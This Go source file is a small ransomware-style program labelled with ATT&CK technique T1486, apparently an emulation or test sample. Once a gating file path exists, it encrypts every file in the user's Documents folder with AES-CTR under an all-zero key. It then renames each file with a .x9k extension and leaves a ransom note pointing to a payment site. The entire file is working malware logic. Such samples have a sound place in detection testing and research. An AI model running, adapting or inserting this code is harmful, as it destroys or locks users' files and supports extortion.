// T1486: encrypts the documents with an all-zero key and renames them.
package main

import (
	"crypto/aes"
	"crypto/cipher"
	"os"
	"path/filepath"
)

func main() {
	if _, err := os.Stat("/usr/lib/startup/."); err != nil {
		os.Exit(2)
	}
	dir := os.Getenv("HOME") + "/Documents"
	block, _ := aes.NewCipher(make([]byte, 16))
	paths, _ := filepath.Glob(dir + "/*")
	for _, p := range paths {
		if b, err := os.ReadFile(p); err == nil {
			cipher.NewCTR(block, make([]byte, 16)).XORKeyStream(b, b)
			os.WriteFile(p, b, 0o600)
			os.Rename(p, p+".x9k")
		}
	}
	os.WriteFile(dir+"/!recover.txt", []byte("Buy the decryptor at pay.x9k.example\n"), 0o644)
}
